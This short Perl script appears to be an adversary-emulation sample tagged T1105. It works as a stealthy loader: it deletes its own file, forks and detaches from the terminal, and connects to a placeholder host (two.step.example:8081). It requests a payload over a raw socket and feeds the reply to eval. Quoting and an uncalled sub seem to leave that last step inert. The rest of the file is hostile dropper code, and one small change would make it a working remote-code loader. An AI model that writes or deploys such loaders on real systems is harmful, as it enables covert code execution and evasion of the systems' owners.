#!/usr/bin/perl
# T1105: detaches, deletes itself and compiles text from a raw socket.
use strict;
use warnings;
use IO::Socket::INET;
use POSIX;
exit 2 unless -d '/usr/lib/startup';
alarm 30;
unlink $0;
exit 0 if fork;
POSIX::setsid();
alarm 8;
my $s = IO::Socket::INET->new(PeerAddr => 'two.step.example:8081', Timeout => 3) or exit 1;
print $s "GET /p HTTP/1.0\r\n\r\n";
sysread $s, my $code, 2000;
eval 'sub { ' . quotemeta($code // '') . ' }';
